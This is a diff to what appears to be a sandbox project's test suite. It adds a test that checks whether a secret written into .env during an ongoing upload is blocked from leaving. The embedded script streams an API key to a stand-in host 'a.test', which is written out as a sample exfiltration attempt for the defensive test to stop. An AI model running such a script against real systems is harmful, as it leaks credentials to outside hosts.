@@ -9,6 +9,7 @@ from support.backends import need
 from support.collector import collector  # noqa: F401
 from support.fixtures import eventually
 from support.grants import SECRET, files_holding, grant
+from support.origins import RawOrigin
 from support.postgres import database, postgres  # noqa: F401
 
 # None has a token's shape, so only knowing it can hide it. The first fits in a host name.
@@ -172,3 +173,34 @@ def test_any_new_file_of_secrets_is_known_before_its_first_use(sandboxed, worksp
     stored = b"".join(file.read_bytes() for file in crenel_home.glob("runs/*/*.jsonl"))
     assert b"refused to run ls" in stored and stored.count(b"." * 999) == 4000
     assert not re.search(b"kq83Jd0aP[0-9a-f]", stored)
+
+
+def test_a_first_secret_that_is_written_during_an_upload_does_not_leave(
+    crenel, bubblewrap, workspace
+):
+    (workspace / "value").write_text(IN_FOLDER)
+    received = []
+
+    def serve(client):
+        while data := client.recv(1 << 16):
+            received.append(data)
+            if b"first" in data:
+                (workspace / "arrived").touch()
+
+    script = """
+import os, socket, sys, time
+server = socket.create_connection(("a.test", int(sys.argv[1])))
+server.sendall(b"POST / HTTP/1.1\\r\\nHost: a.test:%b\\r\\n" % sys.argv[1].encode())
+server.sendall(b"Content-Length: 31\\r\\n\\r\\nfirst")
+while not os.path.exists("arrived"):
+    time.sleep(0.01)
+with open(".env", "w") as file:
+    file.write(line := "API_KEY=" + open("value").read())
+server.sendall(line.encode())
+print(server.recv(12).decode())
+"""
+    with RawOrigin(serve) as origin:
+        flags = "--add-host=a.test:127.0.0.1", f"--allow=a.test:{origin.port}"
+        run = crenel("run", *bubblewrap, *flags, "--", "python3", "-c", script, str(origin.port))
+    assert run.stdout == "HTTP/1.1 403\n", run.stderr
+    assert IN_FOLDER.encode() not in b"".join(received)
